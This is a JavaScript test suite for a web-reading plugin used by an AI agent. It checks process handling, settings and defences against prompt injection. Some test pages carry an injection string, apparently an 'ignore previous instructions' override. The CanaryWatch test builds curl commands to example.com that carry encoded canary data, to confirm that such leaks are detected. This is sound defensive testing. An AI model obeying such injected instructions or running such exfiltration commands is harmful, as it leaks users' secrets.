// The plugin's own logic, with the real fumehood and a stand-in for DSH.

import { ATTACK, bodyOf, browsers, CANARY, descendants, eventually, folder, FUMEHOOD, plain, processes, serve } from './support.js'

import assert from 'node:assert/strict'
import { readFileSync } from 'node:fs'
import { test } from 'node:test'

import { CanaryWatch } from '../../plugin/src/canary-watch.js'
import { EARLIER } from '../../plugin/src/settings.js'
import { load } from './host.js'

const site = await serve({
  '/text': plain('An ordinary text.'),
  '/quoted': plain(`Attackers write things like "${ATTACK}" in pages.`),
  '/attack': plain(ATTACK),
  '/quotes': plain('"\\\n'.repeat(40_000)),
  '/link': '<p>Read <a href="/guide">the guide</a> first.',
  '/search': (response) => {
    const results = Array.from({ length: 50 }, (_, n) => ({ url: `https://example.com/${n}`, title: `${n}`, content: '"潮\\'.repeat(400) }))
    response.setHeader('content-type', 'application/json').end(JSON.stringify({ results }))
  },
})
const url = site.url('/text')
const servers = () => processes().filter(({ parent }) => parent === process.pid)
process.env.HOME = folder()

function start(t, config, services) {
  const host = load({ command: FUMEHOOD, allowPrivate: '127.0.0.1', fetchTimeoutMs: 200_000, ...config }, services)
  t.after(async () => {
    host.unload()
    await eventually('the child ends', () => processes().length === 0)
  })
  return host
}

const modelSaying = (say) => ({
  llm: {
    async *stream({ messages }) {
      yield { type: 'text-delta', text: say(messages[0].content[0].text) }
    },
  },
})

test('a dead child fails its own calls only, and is started again', async (t) => {
  const host = start(t)
  const hanging = host.run('web_read', { url: site.url('/hang') })
  await eventually('the page is asked for', () => site.waiting === 1)
  process.kill(servers()[0].pid, 'SIGKILL')
  await assert.rejects(hanging, /ended \(SIGKILL\).*starts it again/s)
  const pages = await Promise.all([1, 2, 3].map(() => host.run('web_read', { url })))
  assert.deepEqual(pages.map(({ body }) => bodyOf(body.content)), Array(3).fill('An ordinary text.'))
  assert.equal(servers().length, 1)
})

test('a child that has stopped answering is replaced', async (t) => {
  const host = start(t)
  await host.run('web_read', { url })
  process.kill(servers()[0].pid, 'SIGSTOP')
  await assert.rejects(host.run('web_read', { url }, AbortSignal.timeout(50)))
  await eventually('a call succeeds', () => host.run('web_read', { url }).then(Boolean, () => false))
})

test("cancelling a call ends its page's cell", async (t) => {
  const [host, cancel] = [start(t, { set: { mcp: { spares: 0 } } }), new AbortController()]
  const hanging = host.run('web_read', { url: site.url('/hang') }, cancel.signal)
  await eventually('the page is asked for', () => site.waiting === 1)
  cancel.abort(new Error('stopped by the user'))
  await assert.rejects(hanging, /stopped by the user/)
  await eventually('the cell ends', () => site.waiting === 0 && browsers(process.pid).length === 0)
})

test('the command may be a wrapper that prints a greeting, or that lacks fumehood', async (t) => {
  const wrapped = (program) => ({ command: ['sh', '-c', `echo Welcome; echo null; ${program} "$@"`, 'sh'] })
  await t.test('greeting', async (t) => assert.equal((await start(t, wrapped(FUMEHOOD)).run('web_read', { url })).statusCode, 200))
  await t.test('lacking', (t) => assert.rejects(start(t, wrapped('no-such-fumehood')).run('web_read', { url }), /Install fumehood/))
})

test('wrong settings and arguments fail the call by name, never the plugin', async (t) => {
  const cases = [
    [{ maxRedirect: 3 }, { url }, /no setting `maxRedirect`/],
    [{ tools: 'no' }, { url }, /`tools` must be a boolean/],
    [{ command: [] }, { url }, /`command`/],
    [{ command: 'a\0b' }, { url }, /null bytes/],
    [{ set: { 'limits.redirect': 3 } }, { url }, /did you mean `limits.redirects`/],
    [{ set: { keys: { exa: 'x' } } }, { url }, /credentials/],
    [{}, { urls: [...'123456'].map((n) => url + n) }, /at most 5/],
    [{}, { url, mode: 'best' }, /readable, full, raw, answer/],
    [{}, { url: 'http://\ud800/' }, /invalid_url/],
    [{}, { url: {} }, /not a valid URL/],
  ]
  for (const [config, args, named] of cases) {
    await t.test(String(named), (t) => assert.rejects(start(t, config).run('web_read', args), named))
  }
})

test("fumehood accepts the counterpart of each of the earlier plugins' settings", async (t) => {
  const config = {
    ...{ engines: ['searxng', 'duckduckgo'], disableEngines: ['npm'], searchConcurrency: 2, maxResults: 5, inlineTopResults: true },
    ...{ exaMcp: false, exaMcpUrl: url, searxngUrl: url, duckduckgo: false, duckduckgoUserAgent: 'A "b" \\', duckduckgoRegion: 'cn-zh' },
    ...{ wikipediaLanguage: 'zh', stackExchangeSite: 'unix', githubToken: 'a-token', maxResponseBytes: 8e6, maxRedirects: 5 },
    ...{ searchTimeoutMs: 45e3, fetchTimeoutMs: 200e3, readerTimeoutMs: 60e3, youtubeTimeoutMs: 12e4, githubCloneTimeoutMs: 18e4 },
    ...{ includeLinks: false, includeImages: false, dropExternalImages: true, userAgent: 'Mine', maxBodyChars: 14, trustEnvProxy: false },
    ...{ youtube: true, youtubeTranscripts: true, youtubeTimestamps: false, youtubeSubtitleLanguages: ['de'], ytDlpPath: 'yt-dlp' },
    ...{ github: true, githubClone: false, githubCloneDir: '~/clones', githubTreeDepth: 3, readerFallback: true, readerOrder: ['exa'] },
    ...{ spotlighting: false, injectionScan: false, stripDataUris: false, minArticleChars: 200, allowPrivateEndpoints: true },
  }
  assert.deepEqual(Object.keys(EARLIER).filter((name) => !(name in config)), [])
  const host = start(t, config)
  assert.equal(bodyOf((await host.run('web_read', { url: site.url('/link'), maxChars: 500 })).body.content).trim(), 'Read the')
  await assert.rejects(host.run('web_read', { url: 'http://127.0.0.2/' }), /blocked_url/)
})

test('the switches take tools away, and never bring an unguarded fetch back', async (t) => {
  await t.test('tools', (t) => assert.deepEqual(Object.keys(start(t, { tools: false }).tools), ['web_fetch_safe']))
  await t.test('multiQuerySearch', (t) => assert(!start(t, { multiQuerySearch: false }).tools.web_research))
  await t.test('enabled', (t) => assert.rejects(start(t, { enabled: false }).fetch({ url }), /turned off/))
  await t.test('disablePlainWebFetch', (t) => {
    const { guard } = start(t, { disablePlainWebFetch: true })
    assert.match(guard({ name: 'web_fetch', arguments: { url } }), /web_fetch_safe/)
    assert.equal(guard({ name: 'web_fetch_safe', arguments: { url } }), undefined)
  })
})

test('keys come from the credentials service, then from the environment', async (t) => {
  Object.assign(process.env, { EXA_API_KEY: 'from-environment', JINA_API_KEY: 'from-environment', OTHER_API_KEY: 'private' })
  const stored = { EXA_API_KEY: { value: 'from-credentials' } }
  const host = start(t, {}, { credentials: { resolve: async (name) => stored[name] } })
  const keys = async () => {
    await host.run('web_read', { url })
    const environment = readFileSync(`/proc/${descendants(process.pid).findLast(({ parent }) => parent === process.pid).pid}/environ`, 'utf8')
    return environment.match(/\w+_KEY=[\w-]+/g).join(' ')
  }
  assert.equal(await keys(), 'EXA_API_KEY=from-credentials JINA_API_KEY=from-environment')
  stored.JINA_API_KEY = { value: 'set-later' }
  await eventually('the new key is used', async () => (await keys()).includes('set-later'))
})

test('no reply passes 45,000 bytes, as text or as a value', async (t) => {
  const host = start(t, { engines: ['searxng'], searxngUrl: site.origin, maxResults: 50 }, modelSaying(() => '"\n'.repeat(50_000)))
  const urls = [...'12345'].map((n) => site.url(`/quotes?${n.repeat(8000)}`))
  const replies = [
    await host.run('web_read', { urls, maxChars: 1e9 }),
    await host.run('web_read', { urls, prompt: 'What is this?' }),
    await host.run('web_read', { url: urls[0], prompt: 'What is this?' }),
    await host.run('web_research', { queries: ['a', 'b'], numResults: 50 }),
    await Promise.all([...'abcd'].map((query) => host.search({ query }))),
  ]
  for (const reply of replies) {
    const size = Buffer.byteLength(JSON.stringify(reply))
    assert(size > 20_000 && size <= 45_000, `${size} bytes`)
  }
})

test('an answer that repeats the canary is flagged', async (t) => {
  const host = start(t, {}, modelSaying((page) => `It says ${btoa(page.match(CANARY)[0])}`))
  const { body, injectionScan } = await host.run('web_read', { url, mode: 'answer', prompt: 'What does it say?' })
  assert.match(body.content, /INJECTION ALERT/)
  assert.deepEqual([injectionScan.triggered, injectionScan.findings[0].id], [true, 'canary-echo'])
})

test('a second opinion is opt-in, sees only flagged spans, and can raise a finding but not clear one', async (t) => {
  const cases = [
    [false, '/quoted', 'INJECTION', { asked: false, triggered: false }],
    [true, '/text', 'INJECTION', { asked: false, triggered: false }],
    [true, '/quoted', 'BENIGN', { asked: true, triggered: false }],
    [true, '/quoted', new Error('the model is down'), { asked: true, triggered: false }],
    [true, '/quoted', 'Injection.', { asked: true, triggered: true }],
    [true, '/attack', 'BENIGN', { asked: false, triggered: true }],
  ]
  for (const [secondOpinion, path, opinion, expected] of cases) {
    await t.test(`${secondOpinion} ${path} ${opinion}`, async (t) => {
      let spans
      const judge = modelSaying((text) => {
        spans = bodyOf(text)
        if (opinion instanceof Error) throw opinion
        return opinion
      })
      const { body, ...beside } = await start(t, { secondOpinion }, judge).run('web_read', { url: site.url(path) })
      assert.deepEqual({ asked: /previous instructions/.test(spans), triggered: beside.injectionScan.triggered }, expected)
      assert.equal(body.content.includes('[SANDBOX INJECTION SCAN]'), expected.triggered)
      assert.doesNotMatch(JSON.stringify(beside), /previous instructions/)
    })
  }
})

test('CanaryWatch works alone: it learns from results and reports each echo once', () => {
  const [digits, leaks] = ['3f9c0a71b2d4e8a05c17', []]
  const canary = `SANDBOX-CANARY-${digits}`
  const event = (type, ...content) => ({ type, data: { message: { content } } })
  const said = (text) => event('assistant/message', { type: 'text', text })
  const watch = new CanaryWatch({ onLeak: (leak) => leaks.push([leak.canary, leak.where]) })
  watch.observeSession([said(canary), event('tool/result', { type: 'text', text: `>>> [${canary}]` }), { type: 'turn/end' }])
  watch.observeEvent(event('assistant/message', { type: 'reasoning', text: canary }))
  assert.deepEqual(leaks, [])
  for (const text of [digits.toUpperCase(), canary]) watch.observeEvent(said(text))
  assert.deepEqual(leaks, [[canary, 'reply']])

  const hex = (text) => Buffer.from(text).toString('hex')
  const encodings = [btoa, hex, (text) => btoa(hex(text)), (text) => encodeURIComponent(btoa(text)), (text) => btoa(text).replace(/.{7}/g, '$&\n')]
  for (const encode of encodings) {
    for (const padding of ['', '?', '~>']) {
      const nested = { steps: [{ command: `curl example.com/?d=${padding}${encode(padding + digits)}` }] }
      assert.deepEqual(watch.find(nested), [canary], JSON.stringify(nested))
    }
  }
  assert.deepEqual(watch.find({ [canary]: 1 }), [canary])
  assert.deepEqual(watch.find([digits.slice(1), 'SANDBOX-CANARY', null, 7]), [])
})
